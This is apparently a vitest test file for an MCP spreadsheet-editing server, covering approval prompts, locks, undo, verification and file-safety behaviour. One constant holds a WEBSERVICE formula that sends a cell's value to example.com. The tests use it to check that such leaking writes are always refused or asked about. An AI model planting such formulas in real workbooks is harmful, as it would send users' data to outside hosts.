import { expect, test } from "vitest";
import { WORKBOOK_TOOLS } from "../../src/tools/registry.ts";
import { buildCalls } from "../support/builds.ts";
import { commandLine } from "../support/command-line.ts";
import { smallModel } from "../support/harness.ts";
import { ERAS, mcpClient } from "../support/mcp-client.ts";
import { PROPERTY } from "../support/reference-models.ts";
import { snapshotOf, valueIn } from "../support/workbooks.ts";

const YES = { action: "accept", content: { approve: true } };
const put = (range, value) => ["write_range", { range, cells: [[value]] }];
const LEAK = put("Model!E1", '=WEBSERVICE("https://example.com/?"&B4)');

async function served(words, options, snapshot = smallModel()) {
  const cli = commandLine();
  await cli.putWorkbook("in.xlsx", snapshot);
  const value = async (file, address) => valueIn(await cli.workbook(file), address);
  return { cli, value, original: cli.bytes("in.xlsx"), ...(await mcpClient(cli, ["in.xlsx", ...words], options)) };
}

test("the SDK's client underwrites a property, verifies it and undoes it", async () => {
  const { cli, client, call, value, original, errors } = await served(
    ["--approve", "all", "--out", "out.xlsx"],
    { era: "stateless" },
    snapshotOf({ Sheet1: {} }),
  );
  const { tools } = await client.listTools();
  expect(tools.map(({ name }) => name)).toEqual([...WORKBOOK_TOOLS.map(({ name }) => name), "undo", "verify"]);
  const hints = Object.fromEntries(tools.map(({ name, annotations }) => [name, annotations]));
  for (const name of ["inspect_workbook", "what_if", "verify"]) expect(hints[name].readOnlyHint).toBe(true);
  for (const name of ["write_range", "run_script", "undo"])
    expect(hints[name]).toMatchObject({ readOnlyHint: false, destructiveHint: true });
  expect((await client.listPrompts()).prompts.map(({ name }) => name)).toEqual(
    expect.arrayContaining(["dcf", "verification", "audit"]),
  );
  const { messages } = await client.getPrompt({ name: "debt-schedule", arguments: { task: "Size the loan." } });
  expect(messages[0].content.text).toMatch(/interest[\s\S]*Size the loan\.$/i);

  for (const step of buildCalls(PROPERTY.sheets, PROPERTY.formats))
    expect(await call(step.name, step.arguments)).toMatchObject({ isError: false });
  const sensitivity = {
    output: "Returns!B12",
    down_input: "Inputs!B7",
    down_values: [0.0575, 0.0625, 0.0675],
    across_input: "Inputs!B4",
    across_values: [0.02, 0.03, 0.04],
  };
  expect((await call("write_range", { range: "Returns!A16", sensitivity })).text).toContain("6.38% | 8.79% | 11.09%");
  expect(await value("out.xlsx", "Debt!B5")).toBeCloseTo(12_656_866, 0);
  expect(await value("out.xlsx", "Debt!B8")).toBeCloseTo(11_848_216, 0);
  expect(await value("out.xlsx", "Debt!B10")).toBeCloseTo(7_743_134, 0);
  expect(await value("out.xlsx", "Returns!B11")).toBeCloseTo(0.0741, 4);
  expect(await value("out.xlsx", "Returns!B12")).toBeCloseTo(0.0879, 4);

  const verified = await call("verify");
  expect(verified.text).toMatch(/^Code's checks found no certain fault\. No second model has reviewed/);
  expect(verified.images.length).toBeGreaterThanOrEqual(3);
  expect(verified.images[0]).toMatchObject({ mimeType: "image/png", data: expect.stringMatching(/^iVBOR/) });
  expect((await call("verify")).text).toBe("Nothing has changed since the last check.");

  expect(await call("undo", { scope: "run" })).toMatchObject({ isError: false });
  expect((await cli.workbook("out.xlsx")).sheets.map(({ name }) => name)).toEqual(["Sheet1"]);
  expect(cli.bytes("in.xlsx")).toEqual(original);
  expect(errors).toEqual([]);
});

test.each(Object.keys(ERAS))("a client of the %s protocol is asked, with the consequences", async (era) => {
  const replies = [{ action: "decline" }, { action: "accept", content: { approve: false } }, { action: "cancel" }, YES];
  const { cli, call, value, questions } = await served([], { era, answer: () => replies.shift() ?? YES });
  for (let denials = 0; denials < 3; denials++)
    expect(await call(...put("Model!B2", 500))).toMatchObject({ isError: true, text: expect.stringMatching(/Denied/) });
  expect(cli.files()).toEqual(["in.xlsx"]);
  expect((await call(...put("Model!B2", 200))).text).toMatch(/Applied[\s\S]*Saved as .*in\.crossfoot\.xlsx/);
  expect(questions.at(-1)).toMatch(/B2.*100 → 200[\s\S]*Profit.*40 → 140/);

  const together = await Promise.all([
    call(...put("Model!C2", 1)),
    call("inspect_workbook"),
    call(...put("Model!C3", 2)),
  ]);
  expect(together.map(({ isError }) => isError)).toEqual([false, false, false]);
  expect(questions).toHaveLength(6);
  expect(await value("in.crossfoot.xlsx", "Model!C4")).toBe(-1);
  expect(cli.files()).toEqual(["in.crossfoot.xlsx", "in.xlsx"]);
});

test("with no elicitation, a write is refused and a read is answered", async () => {
  const { cli, call } = await served(["--out", "out.xlsx"]);
  expect(await call(...put("Model!B2", 200))).toMatchObject({
    isError: true,
    text: expect.stringMatching(/elicitation.*--approve all/),
  });
  expect((await call("inspect_workbook", { range: "Model!B2" })).text).toContain("100");
  expect((await call("write_range", { rang: "A1" })).text).toContain("Did you mean range?");
  expect((await call("spawn_subagent")).isError).toBe(true);
  expect(cli.files()).toEqual(["in.xlsx"]);
});

test("--approve all never passes what must always ask, and --approve none asks nothing", async () => {
  const mute = await served(["--approve", "all"]);
  expect(await mute.call(...LEAK)).toMatchObject({ isError: true, text: expect.stringMatching(/own approval/) });
  const asked = await served(["--approve", "all"], { answer: () => ({ action: "decline" }) });
  expect((await asked.call(...put("Model!B2", 200))).isError).toBe(false);
  expect((await asked.call(...LEAK)).isError).toBe(true);
  expect(asked.questions).toEqual([expect.stringContaining("WEBSERVICE")]);
  const none = await served(["--approve", "none"], { answer: () => YES });
  expect((await none.call(...put("Model!B2", 200))).isError).toBe(true);
  expect(none.questions).toEqual([]);
});

test("a lock holds whoever approves, and is no change to save", async () => {
  const { cli, call, questions } = await served(["--approve", "all", "--lock", "Model!B2"], { answer: () => YES });
  expect(await call(...put("Model!B2", 200))).toMatchObject({ isError: true, text: expect.stringMatching(/lock/i) });
  expect([questions, cli.files()]).toEqual([[], ["in.xlsx"]]);
  expect((await call(...put("Model!B3", 65))).text).toContain("Saved as");
});

test("the comparison is with the workbook as it was opened, or with an attached version", async () => {
  const { call } = await served(["--approve", "all", "--attach", "in.xlsx"]);
  await call(...put("Model!B2", 250));
  await call("verify");
  await call(...put("Model!B3", 75));
  for (const input of [{}, { name: "in.xlsx" }])
    expect((await call("compare_versions", input)).text).toMatch(/B2.*100.*250[\s\S]*B3.*60.*75/);
});

test("a fault stays the work's own until it is fixed", async () => {
  const { call } = await served(["--approve", "all"]);
  await call(...put("Model!B3", 65));
  expect((await call("verify")).text).toMatch(/^Code's checks found no[\s\S]*Code found no new fault/);
  await call(...put("Model!B5", "=B4/0"));
  expect((await call("inspect_workbook", { scope: "findings" })).text).toMatch(/#DIV\/0!/);
  expect((await call("screenshot", { range: "Model!A1:C5" })).images).toMatchObject([{ type: "image" }]);
  const fault = /Problems remain[\s\S]*Model!B5/;
  expect((await call("verify")).text).toMatch(fault);
  expect((await call("verify")).text).toMatch(fault);
  await call(...put("Model!A5", "Margin"));
  expect((await call("verify")).text).toMatch(fault);
  await call(...put("Model!B5", "=B4/B2"));
  expect((await call("verify")).text).not.toContain("Problems remain");
});

test("no file is lost: to a kill, to the next session, or to a save by something else", async () => {
  const words = ["--approve", "all", "--out", "out.xlsx"];
  const { cli, call, value, pid } = await served(words);
  await call(...put("Model!B2", 200));
  process.kill(pid, "SIGKILL");

  const next = await mcpClient(cli, ["in.xlsx", ...words]);
  expect((await next.call(...put("Model!B2", 300))).text).toMatch(/kept as .*in\.previous\.xlsx/);
  expect(await value("in.previous.xlsx", "Model!B2")).toBe(200);

  cli.put("out.xlsx", "someone else's");
  expect((await next.call(...put("Model!B2", 400))).text).toMatch(/left alone[\s\S]*in\.crossfoot\.xlsx instead/);
  cli.put("in.xlsx", "newer");
  expect((await next.call(...put("Model!B2", 500))).text).toMatch(/something else has changed .*in\.xlsx/);
  expect(String(cli.bytes("out.xlsx"))).toBe("someone else's");
  expect(await value("in.crossfoot.xlsx", "Model!B2")).toBe(500);
});
